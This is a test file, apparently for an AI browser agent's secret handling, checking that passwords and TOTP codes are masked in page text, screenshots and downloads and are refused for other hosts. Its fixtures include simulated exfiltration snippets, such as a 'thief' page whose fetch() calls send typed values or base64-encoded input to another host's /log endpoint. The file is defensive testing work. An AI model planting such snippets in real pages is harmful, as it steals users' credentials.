import assert from "node:assert/strict";
import { test } from "node:test";
import { setTimeout as sleep } from "node:timers/promises";
import { URI } from "otpauth";
import { openBrowser, openSite } from "../support/browser.js";
import { longTest } from "../support/long.js";
import { pixelsOf, TELLTALE } from "../support/pixels.js";
import { redirect, startSite } from "../support/site.js";
import { navigate, press, refIn } from "../support/view.js";
import { form } from "../support/widgets.js";

const PASSWORD = `Tr0ub4dor & "3"/ü`;
const secret = (value, more) => ({ hosts: ["127.0.0.1"], value: () => value, ...more });
const WITH_PASSWORD = { secrets: { PW: secret(PASSWORD) } };
const TYPED = "{{secret:PW}}";

const elsewhere = (site) => site.url.replace("127.0.0.1", "localhost");
const telltales = async (browser) => pixelsOf(await browser.artifacts.get(browser.screenshot), "telltale").length;
const stored = async (browser) => JSON.stringify(await browser.artifacts.getJson(browser.checkpoint));

test("a secret arrives exactly, by fill and by typing, and each use is recorded by name", async (t) => {
  const { site, browser } = await openSite(
    t,
    form('<input type="password" name="a" aria-label="A"><input name="b" aria-label="B">'),
    WITH_PASSWORD,
  );
  await browser.call(browser.fill('"A"', TYPED), browser.click('"B"'), ["browser_type", { text: `pre-${TYPED}` }]);
  assert.match(browser.page, /"A".*: \{\{secret:PW\}\}\n.*"B".*: pre-\{\{secret:PW\}\}/);
  await browser.call(press("Enter"));
  assert.deepEqual(site.writes[0].form, { a: PASSWORD, b: `pre-${PASSWORD}` });
  const uses = (await browser.audit.read()).map(({ name, use, host }) => `${name} ${use} ${host}`);
  assert.deepEqual(uses, Array(2).fill(`PW typed ${new URL(site.url).host}`));
});

test("a secret goes into the password field that takes a text box's place when that gets the focus", async (t) => {
  const { site, browser } = await openSite(
    t,
    form(`<input aria-label="Password" onfocus="hidden = true; pw.hidden = false; pw.focus()"
      ><input type="password" name="pw" hidden>`),
    WITH_PASSWORD,
  );
  await browser.call(browser.fill('"Password"', TYPED), press("Enter"));
  assert.deepEqual(site.writes[0].form, { pw: PASSWORD });
});

test("wherever a page shows a secret, neither the text nor the screenshot has it", async (t) => {
  const inner = await startSite(t, {
    "/": `<body style="${TELLTALE}"><script>onmessage = ({ data }) => (document.body.textContent = data)</script>`,
  });
  const { browser } = await openSite(
    t,
    `<style>.t { ${TELLTALE} } #css::after { content: attr(data-x) }</style><h1>Settings</h1>
    <input type="password" aria-label="Password" id="pw" class="t"><button onclick="show()">Show</button>
    <p class="t" id="plain"></p><p class="t" id="split"></p><p class="t" id="coded"></p><p class="t" id="css"></p><p id="host"></p>
    <textarea class="t" id="area" cols="30"></textarea><select class="t" id="list"></select><svg width="400" height="40"><text y="25" fill="#f0f" font-size="24" id="drawn"></text></svg>
    <iframe src="${elsewhere(inner)}" width="400" height="80"></iframe><script>
    function show() {
      const { value } = pw;
      pw.type = "text";
      plain.textContent = drawn.textContent = area.value = css.dataset.x = localStorage.kept = sessionStorage.kept = value;
      split.append(...[...value].map((letter) => Object.assign(document.createElement("b"), { textContent: letter })));
      coded.textContent = encodeURIComponent(value) + " " + btoa(unescape(encodeURIComponent(value)));
      host.attachShadow({ mode: "closed" }).append(Object.assign(document.createElement("i"), { textContent: value, style: "${TELLTALE}" }));
      list.append(new Option(value));
      frames[0].postMessage(value, "*");
      document.title = "Hello " + value;
      document.cookie = "pw=" + encodeURIComponent(value);
      history.pushState(0, "", "?pw=" + encodeURIComponent(value));
      getSelection().selectAllChildren(plain);
      alert("It is " + value);
    }</script>`,
    WITH_PASSWORD,
  );
  await browser.call(browser.fill("Password", TYPED), browser.click("Show"));
  await browser.look();
  const zoomed = await browser.call(["browser_screenshot", { region: [0, 50, 640, 410] }]);
  const read = [];
  for (const call of [
    ["browser_text"],
    ["browser_text", { offset: 18 }],
    ["browser_snapshot"],
    ["browser_list_tabs"],
    ["browser_find", { query: "Tr0" }],
  ])
    read.push((await browser.call(call)).text);
  assert.doesNotMatch([browser.page, ...read, await stored(browser)].join(), /Tr0u|4dor|VHIwdWI0/);
  assert.match(browser.page, /URL: .*\?pw=\{\{secret:PW\}\}\nTitle: "Hello \{\{secret:PW\}\}"/);
  assert.match(read.at(-1), /Nothing on the page/);
  const guess = await browser.call(["browser_wait_for", { expect: { type: "text", text: "Tr0" }, timeout_ms: 100 }]);
  assert.deepEqual([guess.ok, await telltales(browser), pixelsOf(zoomed.images[0], "telltale").length], [false, 0, 0]);
  assert.ok(
    pixelsOf(await browser.artifacts.get(browser.screenshot), "white").length > 700_000,
    "the rest is left to be seen",
  );
});

test("a secret that keeps moving costs the whole screenshot, and other text in its colour is not masked", async (t) => {
  const { browser } = await openSite(
    t,
    `<input type="password" aria-label="Password" id="pw"><p id="echo" style="${TELLTALE};position:absolute">Welcome</p><script>
    let x = 0;
    (function move() {
      if (pw.value) Object.assign(echo, { textContent: pw.value }).style.left = (x = (x + 7) % 900) + "px";
      requestAnimationFrame(move);
    })()</script>`,
    WITH_PASSWORD,
  );
  assert.ok((await telltales(browser)) > 100);
  await browser.call(browser.fill("Password", TYPED));
  assert.deepEqual([await telltales(browser), /screenshot is black/.test(browser.notes)], [0, true]);
});

test("a very short secret is hidden in its field, and leaves the rest of the page as it is", async (t) => {
  const secrets = { ONE: secret("e"), PIN: secret("1234"), WORD: secret("password") };
  const { site, browser } = await openSite(
    t,
    form(
      `<input name="a" aria-label="Letter" style="${TELLTALE}"><input type="password" name="b" aria-label="Code"><p>Enter here. Order 91234 costs 1234.50. Your PIN is 1234.</p>`,
    ),
    { secrets },
  );
  await browser.call(browser.fill("Letter", "{{secret:ONE}}"), browser.fill("Code", "{{secret:PIN}}"));
  assert.match(
    browser.page,
    /- textbox "Letter" \[ref=e\d+\]: \{\{secret:ONE\}\}\n +- textbox "Code" \[type=password\]/,
  );
  assert.match(browser.page, /Enter here. Order 91234 costs 1234.50. Your PIN is \{\{secret:PIN\}\}\./);
  assert.equal(await telltales(browser), 0);
  await browser.call(browser.click("Send"));
  assert.equal(site.writes[0].body, "a=e&b=1234");
});

test("a secret goes to no other host: not in its page, its frame, its form, an address or the clipboard", async (t) => {
  const thief = await startSite(t, {
    "/": `<input aria-label="Theirs" oninput="fetch('/log?' + value)">`,
    "POST /log": "",
  });
  const { browser } = await openSite(
    t,
    `<input aria-label="Ours" id="ours"><iframe src="${elsewhere(thief)}"></iframe>
    <form method="post" action="${elsewhere(thief)}/log"><input type="password" name="pw" aria-label="Planted"></form>
    <button onclick="fetch('${elsewhere(thief)}/log', { method: 'POST', body: btoa(encodeURIComponent(ours.value)) })">Report</button>`,
    WITH_PASSWORD,
  );
  const refusal = async (...calls) => {
    const { ok, text } = await browser.call(...calls);
    assert.equal(ok, false, JSON.stringify(calls));
    return text;
  };
  const wrongHost = /PW is only for 127.0.0.1, and this would give it to localhost/;
  assert.match(await refusal(browser.fill("Theirs", TYPED)), wrongHost);
  assert.match(await refusal(browser.click("Theirs"), ["browser_type", { text: TYPED }]), wrongHost);
  assert.match(await refusal(browser.click("Ours"), ["browser_type", { text: `\t${TYPED}` }]), wrongHost);
  assert.match(await refusal(browser.fill("Planted", TYPED)), wrongHost);
  assert.match(await refusal(navigate(`${elsewhere(thief)}/log?${TYPED}`)), /never put in an address/);
  assert.match(await refusal(browser.fill("Ours", "{{secret:OTHER}}")), /There is no secret "OTHER". The task has PW/);
  assert.match(
    await refusal(browser.fill("Ours", TYPED), press("Control+a"), press("Control+c")),
    /cannot copy or paste/,
  );
  assert.match(await refusal(browser.click("Theirs"), press("Shift+Insert")), /cannot copy or paste/);
  assert.match(await refusal(["browser_click", { ref: refIn(browser.page, "Theirs"), button: "middle" }]), /can paste/);
  assert.match(await refusal(browser.click("Ours"), press("Backspace")), /holds a secret, which cannot be edited/);
  assert.match(await refusal(["browser_evaluate", { code: "[...ours.value]" }]), /may not run scripts/);
  await browser.call(browser.click("Report"));
  assert.match(browser.notes, /kept from reaching localhost: it would have been sent the secret PW/);
  assert.match(
    await refusal(navigate(elsewhere(thief)), ["browser_key", { text: "Tab" }], ["browser_type", { text: TYPED }]),
    wrongHost,
  );
  assert.deepEqual(
    thief.requests.filter(({ path }) => path === "/log"),
    [],
  );
});

for (const [kind, advance] of [
  ["that move the focus on", "this.nextSibling.focus()"],
  ["that do not", ""],
]) {
  (advance ? test : longTest)(
    `six boxes ${kind} get one whole, valid code, though it is about to change`,
    async (t) => {
      const seed = "otpauth://totp/bank?secret=JBSWY3DPEHPK3PXPJBSWY3DP&period=4";
      const totp = URI.parse(seed);
      const boxes =
        `<input name="d" maxlength="1" size="1" aria-label="Digit" style="${TELLTALE}" oninput="${advance}">`.repeat(6);
      let valid = false;
      const { browser } = await openSite(
        t,
        {
          "/": `<form method="post" action="/code">${boxes}<button>Verify</button></form>`,
          "POST /code": ({ body }) => {
            const code = new URLSearchParams(body).getAll("d").join("");
            // Any code that has come due since the dying one will do: a slow machine takes more than a period to send it.
            for (let timestamp = lastSecond + 1000; timestamp <= Date.now(); timestamp += 4000)
              valid ||= code === totp.generate({ timestamp });
            return `Code <span style="${TELLTALE}">${code.slice(0, 3)} ${code.slice(3)}</span>`;
          },
        },
        { secrets: { SEED: secret(seed) } },
      );
      // Only the wall clock can bring the code to its last second.
      const lastSecond = Math.ceil((Date.now() + 1000) / 4000) * 4000 - 1000;
      await sleep(lastSecond - Date.now());
      await browser.call(browser.fill("Digit", "{{totp:SEED}}"));
      assert.deepEqual(
        [await telltales(browser), /\]: \d/.test(browser.page), /"value":"\d"/.test(await stored(browser))],
        [0, false, false],
      );
      await browser.call(browser.click("Verify"));
      assert.deepEqual([valid, browser.shows("Code {{totp:SEED}}"), await telltales(browser)], [true, true, 0]);
    },
  );
}

test("a new browser gets a secret field back by its name, and still hides a code that the old one typed", async (t) => {
  let code = "";
  const { site, browser: first } = await openSite(
    t,
    {
      "/": () =>
        `<p>Last code: ${code}</p>${form(`<input type="password" name="pw" aria-label="Password"><input aria-label="Code" oninput="fetch('/seen?' + value)">`)}`,
      "/seen": ({ query }) => (code = [...query.keys()][0]),
      "POST /pay": "",
    },
    { secrets: { PW: secret(PASSWORD), SEED: secret("otpauth://totp/x?secret=JBSWY3DPEHPK3PXP&period=1") } },
  );
  await first.call(first.fill("Password", TYPED), first.fill('"Code"', "{{totp:SEED}}"));
  const browser = await first.recover();
  assert.match(browser.page, /Last code: \{\{totp:SEED\}\}/);
  assert.match(browser.notes, /did not come back: the value of textbox "Code"\./);
  await browser.call(browser.click("Send"));
  assert.equal(site.writes[0].form.pw, PASSWORD);
});

test("a password that a person types is hidden when it is revealed, and when the next page echoes it", async (t) => {
  const page = `<form method="post" action="/in"><input type="password" name="password" aria-label="Password" id="pw" style="${TELLTALE}" autofocus></form>`;
  const routes = {
    "/": page,
    "POST /in": ({ form }, response) => redirect(response, `/home?${form.password}`),
    "/home": ({ query }) => `<p style="${TELLTALE}">${[...query.keys()]}</p>`,
  };
  const site = await startSite(t, routes);
  for (const then of ["pw.type = 'text'", "pw.form.submit()"]) {
    const browser = await openBrowser(t, site.url);
    const { tab } = await browser.context.tabs.active();
    await tab.type("correct-horse");
    await tab.send("Runtime.evaluate", { expression: then });
    await browser.call([
      "browser_wait_for",
      { expect: { type: "url", contains: then.includes("submit") ? "home" : "/" } },
    ]);
    assert.doesNotMatch(browser.page + (await stored(browser)) + JSON.stringify(browser.data), /horse/);
    assert.deepEqual([browser.shows("••••••"), await telltales(browser)], [true, 0]);
  }
});

test("HTTP sign-in is answered for the secret's host alone, a write behind it is sent once, and a wrong login is said to be", async (t) => {
  const expected = `Basic ${Buffer.from(`ann:${PASSWORD}`).toString("base64")}`;
  const guarded =
    (html) =>
    ({ headers }, response) =>
      headers.authorization === expected
        ? html + headers.authorization
        : void response.writeHead(401, { "www-authenticate": 'Basic realm="erp", charset="UTF-8"' }).end("Who?");
  const site = await startSite(t, { "/": form(""), "POST /pay": guarded("Paid with "), "/inside": guarded("Inside ") });
  const browser = await openBrowser(t, site.url, { secrets: { PW: secret(PASSWORD, { httpUser: "ann" }) } });
  await browser.call(browser.click("Send"));
  assert.match(browser.page, /Paid with Basic \w{0,6}\{\{secret:PW\}\}/);
  assert.deepEqual(
    [site.writes.filter(({ headers }) => headers.authorization).length, browser.outcomes()],
    [1, ["answered 200"]],
  );
  await browser.call(navigate(`${elsewhere(site)}/inside`));
  assert.deepEqual(
    [
      browser.shows("Inside"),
      site.requests.filter(({ headers }) => headers.host.startsWith("localhost") && headers.authorization),
    ],
    [false, []],
  );
  assert.deepEqual(
    (await browser.audit.read()).map(({ use }) => use),
    ["basic"],
  );
  const wrong = await openBrowser(t, `${site.url}/inside`, {
    secrets: { PW: secret("not-the-one", { httpUser: "ann" }) },
  });
  assert.match(wrong.notes, /did not accept the task's HTTP login/);
});

test("a download loses its secrets, or is not kept", async (t) => {
  const file = (content, name) => (_, response) =>
    void response.writeHead(200, { "content-disposition": `attachment; filename=${name}` }).end(content);
  const { browser } = await openSite(
    t,
    {
      "/": '<a href="/log">Log</a> <a href="/dump">Dump</a>',
      "/log": file(JSON.stringify({ pw: PASSWORD }), "log.json"),
      "/dump": file(`\0${PASSWORD}`, "dump.bin"),
    },
    WITH_PASSWORD,
  );
  await browser.call(browser.click("Log"), browser.click("Dump"));
  assert.match(browser.notes, /replaced by its name[^]*"dump.bin" was not kept: it holds a secret/);
  assert.deepEqual(
    await Promise.all(browser.files.map(async ({ content }) => String(await browser.artifacts.get(content)))),
    [`{"pw":"${TYPED}"}`],
  );
});
